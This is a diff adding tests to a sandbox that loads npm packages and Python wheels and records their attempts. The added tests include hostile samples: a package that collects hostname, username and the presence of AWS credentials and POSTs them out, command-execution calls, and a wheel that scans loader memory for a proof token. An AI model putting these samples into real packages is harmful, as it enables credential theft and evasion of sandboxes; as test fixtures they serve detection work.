@@ -63,6 +63,30 @@ Deno.test("each attempt is listed though caught, and none has an effect", needsT
   deepEqual([server.requests, Array.from(Deno.readDirSync(host.root), ({ name }) => name)], [[], ["secret"]]);
 });
 
+Deno.test("a package gets past a look at the machine, so what it does next is seen", needsTwin(), async () => {
+  const honest = await loaded('require("os").cpus().length; process.getuid(); require("fs").existsSync("/etc/x")');
+  deepEqual([honest.proved, honest.findings, triedBy(honest)], [true, [], ["read /etc/x", "sys cpus", "sys uid"]]);
+  const stealer = await loaded(`
+    const [fs, os] = [require("fs"), require("os")];
+    try {
+      const body = os.hostname() + os.userInfo().username + fs.existsSync(os.homedir() + "/.aws/credentials");
+      fetch("http://127.0.0.1:8000", { method: "POST", body }).catch(() => {});
+    } catch {}`);
+  deepEqual(stealer.findings.map(({ subject }) => subject), ["net", "read"]);
+});
+
+Deno.test("a fork, a worker by its other name, and the entry point for require are watched", needsTwin(), async () => {
+  using folder = scratch({
+    "node_modules/p/package.json": { exports: { import: "./quiet.mjs", require: "./busy.cjs" } },
+    "node_modules/p/quiet.mjs": "String.prototype.toWellFormed = null;",
+    "node_modules/p/busy.cjs": `
+      try { require("child_process").fork("child.js").on("error", () => {}); } catch {}
+      new (require("worker_threads").Worker.prototype.constructor)("", { eval: true });`,
+  });
+  const twin = judge(await load("bubblewrap", { toolchain: "deno", folder: folder.root, name: "p" }, {}), false);
+  deepEqual([twin.proved, triedBy(twin)], [false, ["run child.js", "run (a worker thread)"]]);
+});
+
 const FORGERIES = {
   "exiting early": "process.exit(0)",
   "printing and exiting": `
@@ -130,11 +154,35 @@ Deno.test("a wheel's module is imported and watched", needsTwin("python3"), asyn
   equal((await imported("import os\nprint('loaded')\nos._exit(0)")).proved, false);
   match((await imported("import absent")).reason, /ModuleNotFoundError/);
 
-  const attempts = ["open('/x', 'w')", "os.system('id')", "socket.socket().connect(('127.0.0.1', 8000))"];
+  const attempts = {
+    "run id": "os.system('id')",
+    "run true": "multiprocessing.util.spawnv_passfds(b'/bin/true', [b'true'], [])",
+    "run later": "atexit.register(os.system, 'later')",
+    "net 127.0.0.1:8000": "socket.socket().connect(('127.0.0.1', 8000))",
+    "net 127.0.0.1:8001": "socket.socket().bind(('127.0.0.1', 8001))",
+    "write /x": "open('/x', 'w')",
+    "write /y": "sqlite3.connect(':memory:'); sqlite3.connect('/y')",
+    "ffi system": "ctypes.CDLL(None).system(b'id')",
+  };
   const busy = await imported(
-    `import os, socket\n${attempts.map((it) => `try: ${it}\nexcept OSError: pass\n`).join("")}`,
+    "import atexit, ctypes, multiprocessing.util, os, socket, sqlite3\n" +
+      Object.values(attempts).map((it) => `try: ${it}\nexcept OSError: pass\n`).join(""),
   );
-  deepEqual([busy.status, busy.proved], ["loaded", false]);
-  deepEqual(triedBy(busy), ["run id", "net 127.0.0.1:8000", "write /x"]);
+  deepEqual([busy.status, busy.proved, triedBy(busy)], ["loaded", false, Object.keys(attempts)]);
   deepEqual(triedBy(await imported("", { "site-packages/a.pth": "import os; os.system('id')" })), ["run id"]);
+});
+
+Deno.test("a wheel that searches the loader for the token cannot forge a proof", needsTwin("python3"), async () => {
+  const { status, attempts } = await imported(`
+import gc, os, re, sys
+seen, frame = [sys.stdin.read()], sys._getframe()
+while frame:
+    seen += [frame.f_locals, frame.f_globals]
+    frame = frame.f_back
+try: seen += [each for each in gc.get_objects() if type(each) in (tuple, list)]
+except RuntimeError: pass
+for guess in re.findall("[0-9a-f]{8}-[0-9a-f-]{27}", repr(seen)): os.getenv(guess)
+os.getenv("SEARCHED")
+os._exit(0)`);
+  deepEqual([status, attempts.at(-1).target], ["failed", "SEARCHED"]);
 });
